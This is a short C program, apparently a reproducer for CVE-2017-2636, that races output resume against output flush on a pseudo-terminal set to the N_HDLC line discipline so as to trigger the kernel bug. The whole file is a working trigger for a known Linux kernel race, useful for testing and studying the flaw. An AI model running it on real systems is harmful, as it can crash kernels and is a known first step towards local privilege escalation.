// CVE-2017-2636: n_hdlc flushes the frame that it is sending again.
#include "two_calls.h"

#include <termios.h>

static void resume(void) { tcflow(file, TCOON); }

static void flush(void) { tcflush(file, TCOFLUSH); }

int main(void) {
    MUST(file = open("/dev/ptmx", O_RDWR | O_NOCTTY));
    MUST(ioctl(file, TIOCSETD, &(int){N_HDLC}));
    MUST(tcflow(file, TCOOFF));
    MUST(write(file, "frame", 5));
    run_both(resume, flush);
    return close(file);
}
